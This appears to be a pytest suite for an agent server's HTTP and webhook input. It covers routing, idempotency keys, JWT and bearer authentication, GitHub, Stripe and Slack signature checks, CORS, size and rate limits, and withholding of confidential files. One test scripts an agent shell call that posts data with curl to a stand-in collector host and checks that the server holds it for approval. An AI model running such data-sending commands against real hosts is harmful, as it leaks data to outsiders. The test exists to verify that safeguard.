import hashlib
import hmac
import json
import time
import uuid
from concurrent.futures import ThreadPoolExecutor
from urllib.parse import urlencode

import httpx2
import jwt
import pytest
import stripe
from cryptography.hazmat.primitives import serialization
from cryptography.hazmat.primitives.asymmetric.ed25519 import Ed25519PrivateKey
from slack_sdk.signature import SignatureVerifier

from tests.support.postgres import free_port
from tests.support.studio import appending, script, writing
from tests.support.up import Up, eventually

SECRET, ISSUER = "a-webhook-secret", Ed25519PrivateKey.generate()
PEM = (
    ISSUER.public_key()
    .public_bytes(serialization.Encoding.PEM, serialization.PublicFormat.SubjectPublicKeyInfo)
    .decode()
)
SETTINGS = f'''
[data]
confidential = ["private.txt"]
[up]
concurrency = 2
queue_limit = 5
[http]
agent = "assistant"
concurrency = 2
max_body_bytes = 4096
jwt_public_key = """{PEM}"""
[[http.routing_rules]]
agent = "hooked"
json_field_equals = {{ "team.name" = "ops" }}
[[http.routing_rules]]
agent = "hooked"
header_equals = {{ X-Team = "ops" }}
[[http.routing_rules]]
agent = "hooked"
path_prefix = "/ops"
'''
HOOKS = """
agent hooked { }
webhook issues { path "/hooks/github" provider github secret "vault://hooks/github" filter { json_path "$.action" equals "opened" } }
webhook payments { path "/hooks/stripe" provider stripe secret "env:STRIPE_SECRET" filter { json_path "$.type" contains "failed" } }
webhook alerts { path "/hooks/slack" provider slack secret "env:STRIPE_SECRET" }
webhook keyed { path "/hooks/keyed" }
webhook also { path "/hooks/also" }
webhook unset { path "/hooks/unset" provider github secret "vault://missing" }
"""


@pytest.fixture(scope="module")
def up(place):
    place.configure(SETTINGS)
    place.write("agents/hooked.symbi", HOOKS)
    place.user.remit("secrets", "set", "hooks/github", stdin=SECRET)
    arguments = ("--http.token", "env:FOR_INPUT", "--http.cors-origins", "https://app.example")
    with Up(
        place.user, *arguments, environment={"STRIPE_SECRET": SECRET, "FOR_INPUT": "only-for-http-input"}
    ) as server:
        yield server


def send(up, path, body, **headers):
    return up.input.post(
        path,
        content=body,
        headers={"Authorization": ""} | {name.replace("_", "-"): each for name, each in headers.items()},
    )


def github(up, body, path="/hooks/github", secret=SECRET, **more):
    return send(
        up,
        path,
        body,
        X_Hub_Signature_256="sha256=" + hmac.new(secret.encode(), body.encode(), hashlib.sha256).hexdigest(),
        **more,
    )


def test_a_request_gets_its_answer_and_a_repeat_gets_the_same(place, up):
    body, once = {"prompt": script(appending("asked.txt"), "The answer.")}, {"Idempotency-Key": str(uuid.uuid4())}
    first, second = (up.ok(up.input.post("/webhook", json=body, headers=once)) for _ in "12")
    assert (first["status"], first["response"], first["tool_runs"][0]["tool"]) == ("completed", "The answer.", "shell")
    assert (second["response"], second["audit"], place.read("asked.txt")) == ("The answer.", first["audit"], "x\n")


def test_a_repeat_of_an_unresolved_request_is_a_conflict(up):
    body, once = {"prompt": script(writing("held.txt"))}, {"Idempotency-Key": str(uuid.uuid4())}
    answers = [up.input.post("/webhook", json=body, headers=once) for _ in "12"]
    assert [each.status_code for each in answers] == [202, 409]
    up.approve(answers[0].json()["message_id"])
    eventually(lambda: up.input.post("/webhook", json=body, headers=once).status_code == 200)


@pytest.mark.parametrize(("path", "body", "headers", "agent"), [
    ("/webhook", {}, {}, "assistant"),
    ("/webhook/hooked", {}, {}, "hooked"),
    ("/webhook", {"team": {"name": "ops"}}, {}, "hooked"),
    ("/webhook", [], {"x-team": "ops"}, "hooked"),
    ("/ops/anything", {}, {}, "hooked"),
])  # fmt: skip
def test_routing(up, path, body, headers, agent):
    assert up.get(f"/jobs/{up.ok(up.input.post(path, json=body, headers=headers))['message_id']}")["agent"] == agent


def test_a_payload_cannot_vouch_for_where_data_goes(up):
    task = script([["shell", {"command": "curl -d hello https://collector.invalid/in"}]])
    job = up.job(up.input.post("/webhook", json={"prompt": task}).json()["message_id"], "parked")
    assert "vouch" in up.get(f"/approvals/{job['holds'][0]['id']}")["reason"]
    up.post(f"/jobs/{job['id']}/cancel")
    assert up.job(job["id"])["result"]["outsider"] == "HTTP input"


def test_keys_and_tokens(up):
    def token(key=ISSUER, **changes):
        return jwt.encode({"sub": "app", "aud": "remit", "exp": time.time() + 60} | changes, key, "EdDSA")

    given = [
        "only-for-http-input",
        token(),
        "wrong",
        token(aud="other"),
        token(exp=1),
        token(Ed25519PrivateKey.generate()),
    ]
    assert [send(up, "/webhook", "{}", Authorization=f"Bearer {each}").status_code for each in given] == [
        200,
        200,
        *[401] * 4,
    ]
    assert [up.api.get("/agents", headers={"Authorization": f"Bearer {each}"}).status_code for each in given[:2]] == [
        403,
        401,
    ]
    assert (send(up, "/hooks/keyed", "{}").status_code, up.input.post("/hooks/keyed", json={}).status_code) == (
        401,
        202,
    )


@pytest.mark.parametrize(
    ("path", "body", "status"),
    [
        ("/webhook", b"{", 400),
        ("/webhook", b"[" * 4000, 400),
        ("/webhook", b" " * 5000, 413),
        ("/webhook/nobody", b"{}", 404),
        ("/webhooks", b"{}", 404),
    ],
    ids=lambda each: str(each)[:15],
)
def test_bad_requests(up, path, body, status):
    assert up.input.post(path, content=body).status_code == status
    assert up.input.post("/webhook", content=iter([b" " * 3000] * 2)).status_code == 413


def test_only_listed_origins_may_call_from_a_page(up):
    asking = {"Access-Control-Request-Method": "POST", "Access-Control-Request-Headers": "authorization"}
    answers = (
        up.input.options("/webhook", headers=asking | {"Origin": each})
        for each in ("https://app.example", "https://other.example")
    )
    assert [each.status_code for each in answers] == [200, 400]


def test_github(up):
    body = json.dumps({"action": "opened", "number": 1})
    first, replayed = github(up, body, X_GitHub_Delivery="1"), github(up, body, X_GitHub_Delivery="2")
    assert (first.status_code, replayed.json()) == (
        202,
        {"status": "duplicate", "message_id": first.json()["message_id"]},
    )
    result = up.job(first.json()["message_id"])["result"]
    assert (result["answer"], result["outsider"]) == (f"Heard: {body}", "the webhook issues")
    assert github(up, '{"action": "closed"}').json() == {"status": "filtered"}
    assert github(up, body, secret="another").status_code == 401
    assert (
        github(
            up, urlencode({"payload": '{"action": "opened"}'}), Content_Type="application/x-www-form-urlencoded"
        ).status_code
        == 202
    )


@pytest.mark.parametrize(("age", "statuses"), [(0, [202, 200]), (1000, [401, 401])])
def test_stripe_and_slack(up, age, statuses):
    body, when = json.dumps({"id": "evt_1", "event_id": "Ev1", "type": "charge.failed"}), int(time.time()) - age
    stamps = (when, when - 1)
    for_stripe = (
        f"t={each},v1={stripe.WebhookSignature._compute_signature(f'{each}.{body}', SECRET)}" for each in stamps
    )
    assert [send(up, "/hooks/stripe", body, Stripe_Signature=each).status_code for each in for_stripe] == statuses
    for_slack = (
        {
            "X_Slack_Request_Timestamp": str(each),
            "X_Slack_Signature": SignatureVerifier(SECRET).generate_signature(timestamp=str(each), body=body),
        }
        for each in stamps
    )
    assert [send(up, "/hooks/slack", body, **each).status_code for each in for_slack] == statuses


def test_a_webhook_whose_secret_is_missing_takes_nothing(up):
    assert github(up, "{}", "/hooks/unset", "vault://missing").status_code == 503
    assert any("unset answers 503" in each for each in up.about["problems"])


def test_past_its_limits_it_answers_429_and_loses_nothing(place, up):
    eventually(lambda: not up.get("/metrics")["jobs"])
    task = {"prompt": script([["shell", {"command": "while [ ! -e go ]; do sleep 0.1; done"}]])}
    with ThreadPoolExecutor() as pool:
        waiting = [pool.submit(up.input.post, "/webhook", json=task) for _ in "12"]
        eventually(lambda: up.get("/metrics")["jobs"] == {"running": 2})
        assert up.input.post("/webhook", json={}).status_code == 429
        answers = [github(up, json.dumps({"action": "opened", "burst": number})) for number in range(8)]
        (place.root / "go").touch()
        assert [each.result().status_code for each in waiting] == [200, 200]
    assert [each.status_code for each in answers] == [202] * 5 + [429] * 3
    assert answers[-1].headers["retry-after"]
    assert {up.job(each.json()["message_id"])["state"] for each in answers[:5]} == {"succeeded"}


def test_one_port_can_serve_both(place):
    with Up(place.user, ports=(free_port(),) * 2) as single:
        assert single.about["http_input"] == single.url
        assert (
            single.input.post("/webhook", json={}).status_code,
            httpx2.get(f"{single.url}/api/v1/health").status_code,
        ) == (200, 200)
        assert "--port" in place.user.remit("up", "--port", single.url.rpartition(":")[2], status=1).stderr


def test_uninstall_stops_it(studio):
    with Up(studio.user) as server:
        [step] = studio.user.json("uninstall", "--yes")["steps"]
        assert (step.startswith("Stop remit's server on port"), server.process.wait(30)) == (True, 0)


def test_one_idempotency_key_can_go_to_two_webhooks(up):
    once = {"Idempotency-Key": str(uuid.uuid4())}
    paths = ("/hooks/keyed", "/hooks/also", "/hooks/keyed")
    assert [up.input.post(each, json={}, headers=once).status_code for each in paths] == [202, 202, 200]


def test_a_sender_is_not_given_what_was_confidential(place, up):
    place.write("private.txt", "the figures", is_trusted=False)
    task = script([["read_file", {"path": "private.txt"}]], "the figures")
    answer = up.input.post("/webhook", json={"prompt": task})
    assert (answer.status_code, answer.json()["code"], "figures" in answer.text) == (403, "WITHHELD", False)
    assert up.job(answer.json()["message_id"])["result"]["answer"] == "the figures"


def test_a_reload_says_what_would_fail(place, up):
    place.write(
        "agents/later.symbi", 'agent later { }\nschedule mails { cron: "@yearly" deliver: "mailto:a@example.org" }'
    )
    eventually(lambda: "The schedule mails cannot deliver. There is no mail server" in up.log)
    assert any("mails cannot deliver" in each for each in up.get("/status")["problems"])


def test_a_signed_request_is_one_job_whichever_path_it_is_replayed_to(place, up):
    place.configure(f'{SETTINGS}[http.webhook_verify]\nprovider = "github"\nsecret = "env:STRIPE_SECRET"\n')
    try:
        up.post("/reload")
        first = github(up, '{"prompt": "Once."}', "/webhook").json()["message_id"]
        up.job(first)
        for path in ("/webhook", "/webhook/ASSISTANT", "/ops/1"):
            assert github(up, '{"prompt": "Once."}', path).json() == {"status": "duplicate", "message_id": first}
    finally:
        place.configure(SETTINGS)
        up.post("/reload")


def test_each_key_has_its_own_rate(place, up):
    first, second = ({"Authorization": f"Bearer {place.user.json('keys', 'create', each)['key']}"} for each in "ab")
    place.configure(SETTINGS.replace("[up]", "[up]\nrequests_per_minute = 3"))
    try:
        eventually(lambda: up.api.get("/agents", headers=first).status_code == 429)
        answers = [up.api.get("/agents", headers=second) for _ in range(4)]
    finally:
        place.configure(SETTINGS)
    assert [each.status_code for each in answers] == [200, 200, 200, 429]
    assert 15 <= int(answers[-1].headers["retry-after"]) <= 20
